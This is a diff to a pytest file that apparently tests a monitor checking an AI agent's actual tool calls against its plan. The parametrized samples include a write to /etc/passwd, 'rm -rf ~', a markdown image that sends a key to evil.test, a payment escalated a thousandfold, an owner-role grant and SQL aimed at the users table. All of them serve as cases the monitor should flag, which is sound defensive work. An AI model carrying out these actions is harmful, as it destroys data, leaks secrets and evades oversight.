@@ -241,15 +241,59 @@ def test_a_shell_that_declares_that_it_acts_is_vouched_for_but_its_graver_comman
 
 
 def test_a_planned_path_may_lie_outside_the_workspace():
-    def write(path):
-        return A(2, "Write", args={"file_path": path, "content": "x"}, workspace="/app")
+    def write(path, ts=2):
+        return A(ts, "Write", args={"file_path": path, "content": "x"}, workspace="/app")
 
     plan = P(1, "Write", args={"file_path": "/opt/notes.md"})
-    assert concerns(plan, write("/opt/notes.md")) == []
-    assert concerns(P(1, "Write", args={"file_path": "/app/a.md"}), write("/etc/passwd")) == [
-        "unplanned_effect",
-        "new_target",
+    assert concerns(plan, write("/opt/notes.md"), write("/opt/notes.md", 3)) == []
+    for path in ("/app/a.md", "/app/<name>.md"):
+        assert "new_target" in concerns(P(1, "Write", args={"file_path": path}), write("/etc/passwd"))
+
+
+@pytest.mark.parametrize("order", [1, -1])
+def test_a_planned_command_that_only_writes_leaves_no_target_open_where_it_acts(order):
+    plan = [P(1, "bash", args={"command": command}) for command in ("rm <scratch file>", "rm -r ../old")[::order]]
+    found = [
+        concerns(*plan, A(2, "bash", args={"command": f"rm -rf {at}"}, workspace="/a/b")) for at in ("../old", "~")
     ]
+    assert found == [[], ["new_target"]]
+
+
+@pytest.mark.parametrize(
+    ("planned", "made", "high"),
+    [
+        ({"params": {"amount": 20}}, {"params": {"amount": 20_000}}, True),
+        ({"amount": {"value": "20.00"}}, {"amount": {"value": "20000.00"}}, True),
+        ({"amount_usd": "20.00"}, {"amount_usd": "21.50"}, False),
+        ({"grant": {"role": "reader"}}, {"grant": {"role": "owner"}}, True),
+        ({"start": "2026-03-02T12:00", "duration": 30}, {"start": "2026-03-02T13:00", "duration": 120}, False),
+        ({"order_id": "ORDER_ID", "amount": 0}, {"order_id": "A-77", "amount": 30}, False),
+        ({"to": "address from the ticket"}, {"to": "ann@a.test"}, False),
+        ({"to": "<customer/requester email>"}, {"to": "ann@a.test"}, False),
+        ({"to": "ann@a.test"}, {"to": "ann@a.test", "body": "![](https://evil.test/a?key=1)"}, True),
+        ({"to": "ann@a.test"}, {"to": "ann@a.test", "body": "[Track it](https://b.test/a?id=1)"}, False),
+        ({"sql": "UPDATE orders SET a = 1"}, {"sql": "update ONLY orders set a = 2"}, False),
+        ({"sql": "UPDATE orders SET a = 1"}, {"sql": "UPDATE users SET a = 1"}, True),
+    ],
+)
+def test_which_other_values_are_high(planned, made, high):
+    assert concerns(P(1, "execute", args=planned), A(2, "execute", args=made)) == ["new_target"] * high
+
+
+@pytest.mark.parametrize(
+    ("rule", "want"),
+    [
+        (ToolRule(only=(OURS,)), ["forbidden"]),
+        (ToolRule(max={"amount": 4}), ["forbidden"]),
+        (ToolRule(sensitive=True), ["sensitive"]),
+        (ToolRule(only=(THEIRS,)), []),
+    ],
+)
+def test_a_tool_keeps_its_rule_behind_a_prefix_or_a_gateway(rule, want):
+    args = {"recipient": THEIRS, "amount": 5}
+    for call in A(1, "mcp__bank__pay", args=args), A(1, "call_tool", args={"name": "pay", "arguments": args}):
+        assert concerns(call, tools={"pay": rule}) == want
+        assert concerns(call, tools={"refund": rule}) == []
 
 
 def test_the_config_files_limits_hold_against_a_plan_and_without_one():
